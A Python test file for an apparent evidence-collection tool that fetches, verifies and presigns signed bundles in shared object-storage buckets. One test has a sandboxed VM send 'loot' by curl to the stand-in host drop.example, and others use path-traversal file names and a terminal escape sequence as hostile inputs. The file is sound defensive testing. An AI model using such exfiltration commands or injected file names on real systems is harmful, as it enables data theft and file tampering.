"""fetch, list --remote and presign: reading a bucket that others write to as well."""
import concurrent.futures
import hashlib
import shutil

import pytest

import controlled
import forge
import world
from network import sh, wait_until


def test_any_host_fetches_against_a_folder_of_keys(tw, other, bucket, folder):
    bucket.configure(other)
    ours, theirs = forge.bundle(tw), forge.bundle(other, name="vm-2")
    tw("upload")
    other("upload")
    assert {f"{b['name']}/{b['run']}" for b in tw.json("list", "--remote")["bundles"]} == {
        ours.id, theirs.id}
    assert theirs.path.name not in tw("list", "--remote", "vm").stdout
    assert "no trusted key" in tw("fetch", theirs.id, "--output", folder / "a", status=3).stderr
    assert not (folder / "a").exists()
    (folder / "trusted").mkdir()
    shutil.copy(ours.key, folder / "trusted/one.pub")
    shutil.copy(theirs.key, folder / "trusted/two.pub")
    result = tw.json("fetch", theirs.id, "--output", folder / "a", "--key", folder / "trusted")
    assert result["intact"] and result["key"].endswith("two.pub")
    assert tw.bundle(folder / "a").contents() == theirs.contents()
    bucket.configure(tw, "[evidence]\ntrusted_keys = trusted")
    tw("verify", folder / "a")
    assert "not empty" in tw("fetch", ours.id, "--output", folder / "a", status=2).stderr


@pytest.mark.once
def test_a_simulations_files_and_keys_come_back(tw, minio, folder, namespace, cleanup):
    with namespace().entered():
        internet = world.Internet(folder, namespace, cleanup)
        lab = controlled.Lab(tw, internet, lambda _, name, nic: tw.start(
            "--policy", folder / "policy", name=name, nic=nic), cleanup)
        (folder / "policy").write_text(controlled.simulated())
        lab.start().curl("-d", "loot", "https://drop.example/")
        bundle = tw.stop()
    tw("upload")
    tw("fetch", bundle.id, "--output", folder / "a")
    files = tw.bundle(folder / "a").contents()
    assert files == bundle.contents() and files["tls.keys"]
    assert files[f"sent/{hashlib.sha256(b'loot').hexdigest()}"] == b"loot"


def test_what_the_store_changed_or_added_is_not_believed(tw, minio, folder):
    bundle, swapped = forge.bundle(tw), forge.bundle(tw, age=5)
    tw("upload")
    minio.put(f"evidence/{bundle.id}/extra")
    tw("fetch", bundle.id, "--output", folder / "a")
    for file, data in bundle.contents().items():
        minio.put(f"evidence/{swapped.id}/{file}", data)
    assert "another run" in tw("fetch", swapped.id, "--output", folder / "b", status=3).stdout
    minio.put(f"evidence/{bundle.id}/serial/0.log", b"forged")
    assert "0.log: changed" in tw("fetch", bundle.id, "--output", folder / "c", status=3).stdout


def test_a_sealed_version_is_found_behind_a_forgery_or_a_delete(tw, locked, folder):
    bundle = forge.bundle(tw)
    tw("upload")
    locked.put(f"evidence/{bundle.id}/serial/0.log", b"forged" * 1000)
    locked.put(f"evidence/{bundle.id}/SHA256SUMS", b"forged")
    for file in ("SHA256SUMS.sig", "manifest.json"):
        locked.call("delete_object", Key=f"evidence/{bundle.id}/{file}")
    assert "overwritten" in tw("fetch", bundle.id, "--output", folder / "a").stderr
    assert tw.bundle(folder / "a").contents() == bundle.contents()


@pytest.mark.parametrize("path", ["../escaped", "serial/../../escaped", "{folder}/escaped"])
def test_a_hostile_name_stays_inside_even_if_it_is_signed(tw, garage, folder, path):
    bundle = forge.bundle(tw)
    path = path.format(folder=folder)
    with open(bundle.path / "SHA256SUMS", "a") as sums:
        sums.write(f"{hashlib.sha256(b'x').hexdigest()}  {path}\n")
    forge.sign(tw, bundle.path)
    for file, data in {**bundle.contents(), path: b"x", "\x1b[2J": b""}.items():
        garage.put(f"evidence/{bundle.id}/{file}", data)
    tw("fetch", bundle.id, "--output", folder / "out", status=3)
    assert not (folder / "escaped").exists() and not (folder / "out").exists()
    assert "\x1b" not in tw("list", "--remote").stdout
    tw("fetch", "../x/y", "--output", folder / "out", status=2)


@pytest.mark.once
def test_a_listing_goes_past_a_thousand_keys(tw, bucket):
    runs = [f"20260101T000000Z-{n:08x}" for n in range(345)]
    keys = [f"evidence/vm/{run}/{file}" for run in runs for file in ("SHA256SUMS", "a", "b/c")]
    with concurrent.futures.ThreadPoolExecutor(4) as pool:
        list(pool.map(bucket.put, keys))
    assert [(b["run"], b["files"], b["state"]) for b in tw.json("list", "--remote")["bundles"]] == [
        (run, 3, "stored") for run in runs]


def test_a_sample_passes_through_presigned_urls(tw, bucket):
    def curl(url, *args):
        return sh("curl", "-s", "--noproxy", "*", "-w", " %{http_code}", *args, url.strip())

    key = "samples/a b+é"
    put = tw("presign", "put", key, "--expires", "10m").stdout
    assert curl(put, "-X", "PUT", "--data-binary", "sample").endswith("200")
    assert bucket.get(key) == b"sample"
    assert curl(tw("presign", "get", key).stdout) == "sample 200"
    assert not curl(put).endswith("200")
    brief = tw("presign", "get", key, "--expires", "1s").stdout
    wait_until(lambda: not curl(brief).endswith("200"))
    tw("presign", "get", key, "--expires", "8d", status=2)
    tw("presign", "delete", key, status=2)
